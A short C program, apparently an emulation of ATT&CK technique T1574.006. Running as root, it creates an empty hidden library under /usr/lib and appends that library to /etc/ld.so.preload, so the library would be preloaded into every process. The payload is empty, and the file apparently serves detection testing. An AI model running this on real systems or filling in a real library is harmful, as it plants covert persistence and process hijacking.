// T1574.006 an empty hidden library listed for preloading. Runs as root.
#include <stdio.h>
#include <unistd.h>

int main(void) {
  if (access("/usr/lib/startup/.", F_OK) != 0) return 2;
  FILE* f = fopen("/usr/lib/.libproc-helper.so", "w");
  if (!f) return 1;
  fclose(f);
  f = fopen("/etc/ld.so.preload", "a");
  if (!f) return 1;
  fputs("/usr/lib/.libproc-helper.so\n", f);
  fclose(f);
  return 0;
}
